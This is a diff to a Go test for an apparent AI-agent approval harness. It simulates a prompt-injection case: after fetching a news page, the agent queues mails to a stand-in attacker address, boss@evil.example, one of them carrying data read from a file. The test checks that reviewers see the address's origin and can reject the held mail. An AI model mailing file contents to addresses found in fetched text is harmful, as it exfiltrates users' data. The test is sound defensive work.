@@ -69,13 +69,19 @@ func TestABatchShowsAValueFromOutsideTextAndLeavesOutWhatIsHeld(t *testing.T) {
 	t.Parallel()
 	w := start(t, tools)
 	w.goes(w.agent, "fetch", at(news))
-	w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": "Hello"})
+	plain := w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": "Hello"})
 	w.goes(w.agent, "read_file", harness.Params{})
-	w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": "84000"})
-
-	review := w.approver.Get("/?tick=pending").FormAt(`button[value=approve]`).Submit()
-
-	if page := review.Follow().WantText("boss@evil.example first appeared in the reply of fetch"); strings.Contains(page.Text(), "84000") {
-		t.Errorf("the batch has the held mail: %s", page.Text())
+	held := w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": "84000"})
+	review := func(action string) *harness.Page {
+		return w.approver.Get("/?tick=pending").FormAt(`button[value=` + action + `]`).Submit().Follow()
 	}
+
+	page := review("approve").WantText("boss@evil.example first appeared in the reply of fetch", "only on its own page")
+	page.FormAt(`.decision button.primary`).Submit()
+
+	w.agent.Await(plain.OperationID, "succeeded")
+	w.agent.Await(held.OperationID, "pending")
+	review("reject").FormAt(`.decision button:not(.unseen)`).Submit()
+	w.agent.Await(held.OperationID, "rejected")
+	w.wantReached("boss@evil.example")
 }
